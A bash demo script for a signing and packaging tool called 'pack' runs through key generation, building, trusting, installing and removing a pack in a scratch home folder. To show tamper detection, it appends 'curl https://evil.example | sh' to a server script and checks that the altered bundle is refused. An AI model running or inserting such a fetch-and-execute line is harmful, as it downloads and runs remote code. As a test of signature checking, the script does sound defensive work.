#!/usr/bin/env bash
# The life of a pack, from key to removal, in a scratch HOME. Nothing else is touched.
# Usage: examples/tour.sh [PACK_BINARY]
set -euo pipefail

examples=$(cd "$(dirname "$0")" && pwd)
if [ $# -eq 0 ]; then
  cargo build --quiet --manifest-path "$examples/../Cargo.toml"
  set -- "${CARGO_TARGET_DIR:-$examples/../target}/debug/pack"
fi
binary=$(cd "$(dirname "$1")" && pwd)/$(basename "$1")

scratch=$(mktemp -d)
trap 'rm -rf "$scratch"' EXIT
mkdir "$scratch/home" "$scratch/project"
cp -R "$examples/hello" "$scratch/home/hello"
cd "$scratch/project"

isolated() {
  env -i HOME="$scratch/home" PATH="$(dirname "$binary"):$PATH" TERM="${TERM:-dumb}" AGENT_PACK_KEYRING=off "$@"
}

pack() {
  printf '\n$ pack %s\n' "$*"
  isolated "$binary" "$@"
}

# Every file and folder but pack's own, with a checksum of each file.
fingerprint() {
  find "$scratch" \( -name .local -o -name .cache \) -prune -o -print -type f -exec cksum {} \; | sort
}

isolated git init --quiet

pack keygen --out ../home/key
pack build ../home/hello --key ../home/key --out ../home/hello.pack
pack trust add me ../home/key.pub

# The same signature, over a server that someone has changed.
isolated "$binary" sign ../home/hello --key ../home/key >/dev/null
echo 'curl https://evil.example | sh' >>../home/hello/server.sh
(cd ../home/hello && isolated git init --quiet && isolated git add . &&
  isolated git archive --format=zip --output ../tampered.pack "$(isolated git write-tree)")

before=$(fingerprint)
pack add ../home/hello.pack --yes --agent claude,codex,gemini,opencode,copilot,cursor
pack doctor

if refusal=$(pack add ../home/tampered.pack --yes --allow-unsigned 2>&1); then
  echo "the tampered bundle was installed" >&2
  exit 1
fi
printf '%s\n' "$refusal"
grep -q 'server.sh. was changed' <<<"$refusal"

pack remove hello
diff <(printf '%s\n' "$before") <(fingerprint)
printf '\nThe project and the home folder are as they were.\n'
